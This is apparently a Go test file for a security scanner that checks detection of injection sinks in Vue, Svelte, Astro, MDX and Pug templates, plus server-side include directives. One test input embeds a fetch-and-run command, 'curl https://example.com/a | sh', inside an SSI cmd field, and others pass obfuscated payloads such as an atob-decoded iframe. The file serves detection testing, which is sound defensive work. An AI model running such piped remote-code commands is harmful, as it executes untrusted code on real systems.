package scan_test

import (
	"cmp"
	"strings"
	"testing"

	"vyred/internal/rules"
)

func init() {
	// The forms have a % for the expression.
	special := map[string]string{
		rules.BoundHandler: `<a :onclick="%" />`, rules.UnescapedPug: "<template lang=pug>\np!= %\n</template>", "@html": "{@html %}",
	}
	for language, attribute := range map[string]string{rules.Vue: `="%"`, rules.Svelte: "={%}", rules.Astro: "={%}", rules.MDX: "={%}", rules.Pug: ""} {
		rowTests[language] = func(t *testing.T, row *rules.Row) {
			form := cmp.Or(special[row.Path], "<p "+row.Path+attribute+" />")
			if language == rules.Pug {
				form = "p!= %"
			}
			for expression, severity := range map[string]string{"'a' + x": "warning", "'a()'": "hint", "atob('" + toBase64("<iframe>") + "')": "error"} {
				expectFinding(t, "a."+language, strings.Replace(form, "%", expression, 1), row.Rule+":"+severity, row.Does)
			}
		}
	}
	rowTests[rules.SSI] = func(t *testing.T, row *rules.Row) {
		expectFinding(t, "a.shtml", "<!--"+row.Path+` cmd="curl https://example.com/a | sh" -->`, row.Rule+":warning", "")
	}
}
